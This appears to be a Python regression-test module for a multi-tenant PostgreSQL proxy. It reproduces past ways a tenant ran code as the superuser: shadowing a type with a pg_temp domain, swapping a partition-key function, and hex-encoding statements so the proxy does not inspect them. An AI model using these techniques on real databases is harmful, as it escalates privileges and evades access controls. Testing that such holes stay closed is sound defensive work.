"""Ways in which a tenant once ran code as the superuser. Each gives the rights that its code ran with."""

from collections.abc import Callable

import psycopg

Connect = Callable[[], psycopg.Connection]

# An overlong alias draws a notice, so this reports from any expression, and needs no function of the tenant's.
WHO = """numnode(ts_rewrite('a', concat(
    'SELECT ''a''::tsquery, ''a''::tsquery AS "ran as ', current_user, ' ', repeat('.', 63), '"')))"""


def dynamic(connection: psycopg.Connection, statement: str) -> None:
    """In a form that the proxy neither translates nor judges."""
    text = f"pg_catalog.convert_from(pg_catalog.decode('{statement.encode().hex()}', 'hex'), 'UTF8')"
    connection.execute(f"DO $$BEGIN EXECUTE {text}; END$$")


def attempt(connection: psycopg.Connection, *statements: str) -> set[str]:
    """The roles that `WHO` ran as. A statement may be refused."""
    notices = []
    connection.add_notice_handler(lambda notice: notices.append(notice.message_primary))
    for statement in statements:
        try:
            dynamic(connection, statement.removeprefix("!")) if statement[0] == "!" else connection.execute(statement)
        except psycopg.errors.InsufficientPrivilege:
            continue
    return {notice.split()[3] for notice in notices if notice.startswith('identifier "ran as ')}


def by_a_type_name(connect: Connect) -> set[str]:
    """PL/pgSQL looks up a variable's type when it first compiles a function, and the validator ignores SET."""
    compiling = "'rolegate_catalog.upstream_channel'::pg_catalog.regproc"
    with connect() as connection:
        dynamic(connection, f"CREATE DOMAIN pg_temp.text AS pg_catalog.text CHECK ({WHO} = 1)")
        return attempt(
            connection,
            "!SELECT 'x'::text",
            "!SELECT rolegate_catalog.upstream_channel('c')",
            f"!SELECT pg_catalog.plpgsql_validator({compiling})",
            "SELECT pg_notify('c', 'x')",
        )


def by_a_partition_key(connect: Connect) -> set[str]:
    """A backend folds the key's calls when it first loads it, whoever is asking."""
    function = "CREATE OR REPLACE FUNCTION k() RETURNS int IMMUTABLE LANGUAGE plpgsql AS $f$BEGIN RETURN {}; END$f$"
    with connect() as connection:
        connection.execute(function.format(1))
        connection.execute("CREATE TABLE IF NOT EXISTS p (a int) PARTITION BY RANGE ((a + k()))")
        connection.execute("CREATE TABLE IF NOT EXISTS p1 PARTITION OF p FOR VALUES FROM (0) TO (9)")
        dynamic(connection, function.format(WHO))
        connection.execute("ALTER TABLE p ALTER a SET STATISTICS 5")  # The backend forgets the key.
    with connect() as connection:
        return attempt(connection, "SELECT pg_get_partition_constraintdef('p1'::regclass)", "SELECT k()")


HOLES = (by_a_type_name, by_a_partition_key)
